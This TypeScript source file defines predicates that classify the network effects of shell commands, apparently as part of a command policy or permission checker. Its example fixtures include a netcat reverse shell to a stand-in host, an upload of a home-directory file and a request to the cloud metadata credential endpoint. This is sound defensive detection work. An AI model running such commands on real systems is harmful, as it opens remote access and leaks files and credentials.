import { domainsOf, hostOf, isInDomain, isLoopback, isMetadataHost, isPrivateHost } from "../src/effects/hosts.ts";
import { tempRootOf, workspaceOf } from "../src/effects/places.ts";
import { given, shell } from "./examples.ts";
import type { Effect, Predicate, Reading } from "./predicate.ts";
import { aboutEffect } from "./shorthand.ts";

function isNetCall({ kind }: Effect): boolean {
  return kind === "contact" || kind === "send";
}

const hostIs =
  (test: (host: string) => boolean): Predicate["test"] =>
  ({ host }) =>
    host !== undefined && test(host);

function sendsOutsideFile({ kind, sources = [] }: Effect, { world }: Reading): boolean {
  return kind === "send" && sources.some(({ real }) => !real || !(workspaceOf(real, world) ?? tempRootOf(real, world)));
}

/** The other end of a network effect, or else the machine that an effect happens on. */
function peerOf(effect: Effect): string | undefined {
  return isNetCall(effect) ? effect.host : (effect.host ?? effect.remote);
}

const host: Predicate = {
  name: "host",
  meaning: "goes to this host or one of its subdomains, or happens there",
  scope: "effect",
  parameters: [
    {
      name: "name",
      validate: (value) =>
        /[/*\s]|^$/.test(value) ? 'give a bare name such as "example.com", which covers its subdomains' : undefined,
    },
  ],
  examples: {
    holds: [given("example.com", shell("curl https://api.example.com/v1"))],
    fails: [given("example.com", shell("curl https://example.com@example.org/"))],
  },
  test(effect, _, [name = ""]) {
    const peer = peerOf(effect);
    return peer !== undefined && (peer === name || isInDomain(peer, hostOf(name) ?? name));
  },
  suggest(effect) {
    const peer = peerOf(effect);
    return peer === undefined || hostOf(peer) !== peer ? [] : domainsOf(peer);
  },
};

export const network: readonly Predicate[] = [
  aboutEffect("net_call", "contacts a host or sends to one", isNetCall, [
    "curl https://example.com",
    "echo https://example.com",
  ]),
  aboutEffect("submit_post_request", "hands data to a host or a recipient", ({ kind }) => kind === "send", [
    "curl -d name=a https://example.com",
    "curl https://example.com",
  ]),
  aboutEffect(
    "uploads_file",
    "sends the contents of a file",
    ({ kind, sources }) => kind === "send" && !!sources?.length,
    ["curl -T report.pdf https://example.com", "curl -d name=a https://example.com"],
  ),
  aboutEffect(
    "uploads_outside_file",
    "sends the contents of a file that is neither in the workspace nor temporary",
    sendsOutsideFile,
    ["curl -T ~/taxes.pdf localhost:8080", "curl -T report.pdf localhost:8080"],
  ),
  aboutEffect(
    "ext_host",
    "goes to a host other than this machine, or to one that cannot be worked out",
    (effect) => isNetCall(effect) && (effect.host === undefined || !isLoopback(effect.host)),
    ["curl https://example.com", "curl http://localhost:3000"],
  ),
  aboutEffect("private_host", "goes to a host on a private network", hostIs(isPrivateHost), [
    "curl http://192.168.1.20",
    "curl https://example.com",
  ]),
  aboutEffect("metadata_host", "goes to where a cloud machine gets its credentials", hostIs(isMetadataHost), [
    "curl http://169.254.169.254/latest",
    "curl http://192.168.1.20",
  ]),
  host,
  aboutEffect("listens", "accepts network connections", "listens", ["nc -l 9000", "nc -z localhost 9000"]),
  aboutEffect("remote_shell", "gives another machine a shell on this one, or a way in", "remote_shell", [
    "nc -e /bin/sh example.com 9000",
    "ssh example.com",
  ]),
];
